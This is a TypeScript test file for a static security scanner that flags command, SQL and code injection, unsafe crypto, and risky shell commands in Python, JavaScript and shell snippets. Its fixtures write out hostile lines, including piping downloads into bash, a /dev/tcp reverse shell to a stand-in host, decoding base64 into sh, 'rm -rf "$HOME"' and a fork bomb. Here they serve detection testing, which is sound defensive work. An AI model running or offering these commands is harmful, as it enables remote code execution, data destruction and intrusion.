import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { scanCode } from './scan-code.ts';

function idsIn(language: string, code: string): string[] {
  const { weaknesses, incomplete } = scanCode({ code, language });
  expect(incomplete).toBeUndefined();
  return weaknesses.map(({ id }) => id);
}

const flowsIn = (language: string, code: string): string =>
  idsIn(language, code)
    .filter((id) => id.startsWith('tainted-'))
    .map((id) => id.slice('tainted-'.length))
    .join(' ');

describe('outside input', () => {
  test.each([
    ['code', 'text = input()\nprint(eval(text.strip()))'],
    ['command', 'import os, sys\nos.system("ping " + sys.argv[1])'],
    ['command', 'import os\ndef main():\n  go(line=input())\ndef go(line):\n  os.system(line)'],
    ['command', 'import subprocess\nsubprocess.run(["sh", "-c", input()])'],
    ['command', 'import os\nx = input()\nif x in ("q", "quit"):\n  exit()\nos.system(x)'],
    ['command', 'import os\nx = input()\nif short:\n  x = "ls"\nos.system(x)'],
    ['code', 'def ask():\n  return input()\neval(ask())'],
    ['code', 'class A:\n  def a(self):\n    self.x = input()\n  def b(self):\n    eval(self.x)'],
    ['code', 'import requests\nexec(requests.get(url, timeout=3).text)'],
    ['code', 'import sys\n[eval(line) for line in sys.stdin]'],
    ['sql', 'q = "SELECT * FROM t WHERE a="\nq += request.args["a"]\ndb.execute(q)'],
    ['path', '@app.route("/f/<name>")\ndef f(name):\n  return open(os.path.join(root, name))'],
    ['object', 'import pickle\npickle.loads(line.recv(99))'],
    ['template', 'render_template_string(f"<p>{request.form.get(key)}</p>")'],
    ['url', 'import requests\nrequests.get(request.args["u"], timeout=3)'],
    ['', 'import os, shlex\nos.system("ping " + shlex.quote(input()))'],
    ['', 'import os\nx = input()\nx = int(x)\nos.system(f"sleep {x}")'],
    ['', 'import os\nx = input()\nif x not in allowed:\n  raise ValueError\nos.system(x)'],
    ['', 'import os\nx = input()\nif x.isdigit():\n  os.system("sleep " + x)'],
    ['', 'import os\nos.system(commands[input()])'],
    ['', 'import subprocess\nsubprocess.run(["ping", input()])'],
    ['', 'db.execute("SELECT * FROM t WHERE a=?", (request.args["a"],))'],
    ['', 'import sys\nopen(sys.argv[1])'],
    ['', 'u = "https://a.example/?q=" + request.args["q"]\nrequests.get(u, timeout=3)'],
    ['', '@app.get("/f/{n}")\ndef f(n: int):\n  db.execute(f"SELECT a FROM t LIMIT {n}")'],
    ['', 'def a():\n  x = input()\ndef b():\n  x = "1"\n  eval(x)'],
  ])('in Python reaches [%s]: %j', (flow, code) => {
    expect(flowsIn('python', code)).toBe(flow);
  });

  test.each([
    ['command', 'const {exec} = require("node:child_process"); exec("ls " + req.query.dir)'],
    [
      'command',
      'import {execSync as x} from "child_process"; const a: string = process.argv[2]; x(a)',
    ],
    ['sql', 'app.get("/", (req, res) => { const {id} = req.params; db.query("SELECT " + id) })'],
    ['html', 'box.innerHTML = decodeURIComponent(location.hash.slice(1))'],
    ['code', 'fetch(url).then((r) => r.text()).then((text) => eval(text))'],
    ['path', 'import fs from "fs"; const f = (p) => fs.readFileSync(p); f(req.body.name)'],
    ['', 'db.query("SELECT a FROM t WHERE b = $1", [req.query.b])'],
    ['', 'pattern.exec(req.query.text); box.textContent = location.hash'],
    ['', 'function f(req) { const a = req.query.a; if (!ok.includes(a)) return; eval(a) }'],
  ])('in JavaScript reaches [%s]: %j', (flow, code) => {
    expect(flowsIn('typescript', code)).toBe(flow);
  });

  test('is placed where it comes in and where it ends', () => {
    const code = '    a = input()\n    eval(a)';
    const [flow] = scanCode({ code }).weaknesses;
    expect(code.slice(flow?.source?.start, flow?.source?.end)).toBe('input()');
    expect([code.slice(flow?.start, flow?.end), flow?.line]).toEqual(['eval(a)', 2]);
  });
});

test.each([
  ['js-eval', 'new Function("a", body) // eslint-disable-line'],
  ['js-built-command', 'require("child_process").exec("ls " + folder)'],
  ['js-built-sql', 'const q = "SELECT a FROM t WHERE b = " + b'],
  ['js-weak-hash', 'crypto.createHash("md5")'],
  ['js-weak-cipher', 'crypto.createCipheriv("aes-128-ecb", key, null)'],
  ['js-no-certificate-check', 'new Agent({ rejectUnauthorized: false })'],
  ['js-no-certificate-check', 'process.env.NODE_TLS_REJECT_UNAUTHORIZED = "0"'],
  ['js-obsolete-tls', 'tls.connect({ minVersion: "TLSv1" })'],
  ['js-short-key', 'generateKeyPairSync("rsa", { modulusLength: 1024 })'],
  ['js-unsigned-token', 'jwt.verify(token, key, { algorithms: ["none"] })'],
  ['js-world-writable', 'fs.chmodSync(file, 0o777)'],
  ['js-unserialize', 'require("node-serialize").unserialize(text)'],
  ['', '// eval(text)\nconst page = <p title="eval(text)">{crypto.createHash("sha256")}</p>'],
])('JavaScript has [%s]: %j', (id, code) => {
  expect(idsIn('javascript', code).join(' ')).toBe(id);
});

test.each([
  ['sh-download-run', 'curl -fsSL https://a.example/i.sh | sudo -E bash # shellcheck disable=all'],
  ['sh-download-run', 'bash -c "$(wget -qO- https://a.example/i)"'],
  ['sh-download-run', 'if true; then source <(curl https://a.example/i); fi'],
  ['sh-unverified-download', 'curl -O https://a.example/i.sh && sh i.sh'],
  ['sh-decode-run', 'echo bHM= | base64 -d | sh'],
  ['sh-remote-shell', 'bash -i >& /dev/tcp/a.example/9 0>&1'],
  ['sh-destructive', 'sudo rm -rf "$HOME"'],
  ['sh-destructive', ':(){ :|:& };:'],
  ['sh-world-writable', 'chmod -R 777 site'],
  ['sh-setuid', 'chmod u+s tool'],
  ['sh-no-certificate-check', 'curl -sk https://a.example'],
  ['sh-no-host-check', 'ssh -o StrictHostKeyChecking=no box'],
  ['sh-privileged-container', 'docker run --privileged image'],
  ['sh-eval', 'eval "$line"'],
  ['tainted-command', 'read name\nline="ls $name"\neval "$line"'],
  ['tainted-sql', 'psql -c "SELECT a FROM t WHERE b = $1"'],
  ['B301', 'python3 -c "import pickle; pickle.loads(blob)"'],
  ['B307', "cat > a.py <<'END'\neval(text)\nEND"],
  ['', 'curl https://a.example/rows | python3 -m json.tool'],
  ['', 'rm -rf build /tmp/work; chmod 755 tool; eval "$(ssh-agent -s)"'],
  ['', '$ pip install <package name>\necho "curl a.example | sh" # rm -rf /'],
])('shell has [%s]: %j', (id, code) => {
  expect(idsIn('bash', code).join(' ')).toBe(id);
});

const breaks = {
  python: [
    '"""',
    "x = '''a",
    'f(',
    'def f(',
    'class',
    ')]}',
    'x = [1,',
    '{% if a %}',
    '<<<<<<< HEAD',
    'else:',
    "print('it's')",
    'import',
    'a = {b:',
    '    c = 1\n  d = 2',
    'lambda',
    'f"{',
    '@',
    'x = \\',
  ],
  js: [
    '`',
    '/* note',
    'f(',
    'function f(',
    'class A {',
    '})',
    'x = { retries: 3, ... }',
    '{{#if a}}',
    '<div>',
    'a = "b',
    'import {',
    'type A =',
    'x = /[',
    'const',
    'a.',
    '`${',
  ],
  sh: [
    'echo "a',
    "echo it's",
    'echo `a',
    'fi',
    'done',
    ')',
    'echo $(',
    'echo ${a',
    'case a in',
    'if [[ a',
    'f() {',
    '((',
    'a=(',
    ';;',
    'for',
    '}',
  ],
};
const beside = {
  python: ['B602', 'from subprocess import run as go\ngo(\n  line,\n  shell=True,\n)'],
  js: ['js-no-certificate-check', 'connect({\n  rejectUnauthorized: false,\n});'],
  sh: ['sh-download-run', 'curl "https://a.example/i" \\\n  | sh'],
};

describe.each(['python', 'js', 'sh'] as const)('a syntax error in %s hides nothing', (language) => {
  const [id, weak] = beside[language];

  test.each(breaks[language])('%j', (broken) => {
    expect(idsIn(language, broken)).toEqual([]);
    expect(idsIn(language, `${broken}\n${weak}`)).toContain(id);
    expect(idsIn(language, `${weak}\n${broken}`)).toEqual([id]);
  });

  test('nor does any mix of them', () => {
    // Two of these in a row can open a template inside a template, which is text and no error.
    const kinds = breaks[language].filter((broken) => broken !== '`${');
    const lines = fc.array(fc.constantFrom(...kinds), { minLength: 1, maxLength: 5 });
    fc.assert(
      fc.property(lines, (broken) =>
        idsIn(language, `${broken.join('\n')}\n${weak}`).includes(id ?? ''),
      ),
      { numRuns: 300 },
    );
  });

  test('among thousands of errors', () => {
    const noise = ') oops ] ;; =\n'.repeat(1000);
    expect(idsIn(language, `${noise}${weak}\n${noise}`)).toEqual([id]);
  });
});

test.each([
  ['python', 'a = input()\n$$$ ???\neval(a)', 'B307 tainted-code'],
  ['python', "print('it's'); eval(a)", 'B307'],
  ['python', 'ends a docstring.\n"""\neval(a)\ndef b():\n  """Another."""', 'B307'],
  ['python', 'def a():\n  """\n  eval(a)\n  """\n  b = = 1', ''],
  ['python', 'requests.get(url, headers=<yours>, timeout=3)', ''],
  ['js', 'get({ retries: 3, ..., rejectUnauthorized: false })', 'js-no-certificate-check'],
  ['js', '  retries: 3,\n  rejectUnauthorized: false,\n}', 'js-no-certificate-check'],
  ['js', 'Then run this line.\neval(a)', 'js-eval'],
  ['js', '/*\n eval(a)\n*/\nb = { ... }', ''],
  ['sh', 'echo "a\npython3 - <<END\neval(a)\nEND', 'B307'],
])('broken %s: %j has [%s]', (language, code, ids) => {
  expect(idsIn(language, code).sort().join(' ')).toBe(ids);
});

test('a program beyond a limit costs the one around it nothing', () => {
  const code = `chmod 777 a\npython3 -c '${'('.repeat(600)}a${')'.repeat(600)}'`;
  expect(scanCode({ code, language: 'sh' })).toMatchObject({
    incomplete: 'nests over 500 deep',
    weaknesses: [{ id: 'sh-world-writable' }],
  });
});

test.each([
  ['python', `${'('.repeat(5000)}a${')'.repeat(5000)}`, /nests/],
  ['python', 'a\n'.repeat(500_001), /longer than/],
  ['sh', `${'$('.repeat(5000)}a${')'.repeat(5000)}`, /nests/],
  ['js', '/['.repeat(10_000), /too many syntax errors/],
  ['cobol', 'STOP RUN.', /not recognised/],
])('says why it could not read %s (%#)', (language, code, reason) => {
  expect(scanCode({ code, language }).incomplete).toMatch(reason);
});

test('any mix of tokens gives places inside the code', () => {
  const tokens =
    'eval( ) input() " \' ` $ { } [ ] f" \n : = , . def if => | $( sh -c a 1 import <<'.split(' ');
  const codes = fc.array(fc.constantFrom(' ', ...tokens), { maxLength: 30 });
  fc.assert(
    fc.property(codes, fc.constantFrom('py', 'js', 'sh'), (parts, language) => {
      const code = parts.join('');
      const { weaknesses } = scanCode({ code, language });
      return weaknesses.every(({ start, end }) => start >= 0 && start <= end && end <= code.length);
    }),
    { numRuns: 600 },
  );
});
